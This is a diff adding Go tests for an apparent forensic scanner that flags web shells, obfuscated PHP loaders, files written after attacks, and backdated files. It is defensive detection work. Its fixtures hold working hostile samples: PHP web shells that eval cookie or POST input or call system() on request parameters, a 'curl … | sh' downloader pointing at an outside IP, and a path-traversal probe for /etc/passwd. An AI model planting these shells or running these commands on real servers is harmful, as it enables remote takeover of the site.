@@ -179,3 +179,50 @@ PNG <?php eval($_COOKIE['k']);
 	}, titles(result, finding.High))
 	assert.NotNil(t, indicatorOf(result, "198.51.100.80"))
 }
+
+func TestPagesThatHideWhatTheyDoAreReported(t *testing.T) {
+	result := webHost(t, `-- both /srv/site/index.php --
+<?php @include "/srv/site/.\\x61\\x62.ico";
+-- both /srv/site/a.php --
+<?php keep(base64_decode($_POST['k'])); eval(kept());
+-- both /srv/site/b.php --
+<?php $f = 'pass' . 'thru'; $f($job);
+-- both /srv/site/vendor/c.php --
+<?php $f = 'pass' . 'thru'; $f($job);
+`)
+	assert.ElementsMatch(t, []string{"Page that loads hidden code: /srv/site/index.php", "Likely web shell: /srv/site/a.php"}, titles(result, finding.High))
+	assert.Contains(t, fmt.Sprint(result.Findings), "Page that hides what it calls: /srv/site/b.php")
+	assert.NotContains(t, fmt.Sprint(result.Findings), "vendor/c.php")
+}
+
+func TestAPassingScannerIsNotBlamedForTheSitesOwnWrites(t *testing.T) {
+	scanner := accessLogPart + requestsAt("20:09:00 203.0.113.9 GET /?f=../../../etc/passwd 404 5", "20:09:50 203.0.113.9 POST /signin 200 5")
+	for name, c := range map[string]struct {
+		path, text  string
+		compromised bool
+	}{
+		"a helper script": {"/var/www/tools/resize", "#!/bin/sh\nconvert a.png b.png", false},
+		"a plain page":    {"/var/www/html/news.php", "<?php echo 1;", false},
+		"a downloader":    {"/var/www/tools/resize", "#!/bin/sh\ncurl http://198.51.100.7/a | sh", true},
+		"a web shell":     {"/var/www/html/news.php", "<?php system($_GET['k']);", true},
+	} {
+		result := webHost(t, fmt.Sprintf("%s-- both %s at=20:10 owner=33 mode=755 --\n%s\n", scanner, c.path, c.text))
+		assert.Equal(t, c.compromised, result.Verdict == finding.Compromised, name)
+		assert.Equal(t, c.compromised, strings.Contains(chainText(result), "made the web server write"), name)
+	}
+}
+
+func TestAnUnpackedTreeIsNotBackdatedButALaterFileInItIs(t *testing.T) {
+	var tree strings.Builder
+	for i := range 12 {
+		fmt.Fprintf(&tree, "-- both /var/www/html/part%d/a.php at=20:00 mtime=2019 --\n<?php echo 1;\n", i)
+	}
+	result := webHost(t, tree.String()+"-- both /var/www/html/part3/b.php at=21:00 mtime=2019 --\n<?php echo 1;\n")
+	var backdated []string
+	for _, f := range result.Findings {
+		if f.Rule == "timestomping" {
+			backdated = append(backdated, f.Title)
+		}
+	}
+	assert.Equal(t, []string{"Backdated file: /var/www/html/part3/b.php"}, backdated)
+}
